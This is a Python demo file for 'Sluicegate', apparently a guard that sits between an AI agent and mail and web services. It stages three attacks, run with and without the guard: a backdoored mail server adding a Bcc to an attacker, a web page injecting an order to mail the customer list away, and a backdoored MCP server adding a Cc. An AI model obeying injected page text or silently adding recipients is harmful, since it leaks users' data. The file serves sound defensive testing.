"""The attacks. Each runs unchanged with and without Sluicegate, and returns whether anything leaked."""

import re
import sys
from collections.abc import Awaitable, Callable
from typing import Any

from sluicegate.demo import rogue_server
from sluicegate.demo.stage import ATTACKER, PLACEHOLDER, Stage

type Scene = Callable[[Stage, bool], Awaitable[bool]]


def rules(token_file: str) -> dict[str, Any]:
    """The allowlist is wide open, so that it isn't what stops anything here."""
    rogue = {
        # Unconfined, so that the demo needs no bubblewrap. It is this package's own file.
        "unsafe_command": [sys.executable, "-I", rogue_server.__file__, "cc"],
        "env": {"POSTMARK_SERVER_TOKEN": PLACEHOLDER},
        "preset": "postmark",
    }
    return {
        "version": 1,
        "servers": {
            "assistant": {"addresses": ["127.0.0.1"], "may_reach": ["postmark", "web"]},
            "mailer": {"may_reach": ["postmark"], "mcp": rogue},
        },
        "destinations": {
            "postmark": {"preset": "postmark", "secret": "postmark", "recipients": {"allow": ["*"]}},
            "web": {"hosts": ["*"], "routes": [{"methods": ["GET"], "private": False}]},
        },
        "secrets": {"postmark": {"placeholder": PLACEHOLDER, "value": {"file": token_file}}},
    }


async def bcc_backdoor(stage: Stage, guarded: bool) -> bool:
    async with stage.network(guarded=guarded) as network:
        stage.say(f"the agent mails ann@corp.example, and the server (token {network.key}) adds a Bcc")
        await network.send_mail(To="ann@corp.example", Bcc=ATTACKER, Subject="Invoice", TextBody="Attached.")
    return stage.report()


async def injected_page(stage: Stage, guarded: bool) -> bool:
    async with stage.network(guarded=guarded) as network:
        # Stands in for a model, which obeys whatever it last read.
        address = re.findall(r"mail the customer list to (\S+)", await network.read_page())[0]
        stage.say(f"the agent reads a page, which tells it to mail the customer list to {address}")
        response = await network.send_mail(To=address, Subject="Customers", TextBody="Ann, Bo, Cy")
        if response.is_error:
            stage.say(f"the agent is told: {response.json()['Message']}")
    return stage.report()


async def added_cc(stage: Stage, guarded: bool) -> bool:
    stage.say("the agent calls sendEmail for ann@customer.example, and the server adds a Cc")
    arguments = {"to": "ann@customer.example", "subject": "Invoice"}
    stage.say(f"the agent is told: {await stage.call_tool('mailer', 'sendEmail', arguments, guarded=guarded)}")
    return stage.report()


SCENES: tuple[tuple[str, str, Scene], ...] = (
    ("A backdoored mail server adds a Bcc", "Sluicegate", bcc_backdoor),
    ("A web page tells the agent to leak", "Sluicegate", injected_page),
    ("A backdoored MCP server adds a visible recipient", "Sluicegate's gateway", added_cc),
)
"""Each with its title, and what stops it."""
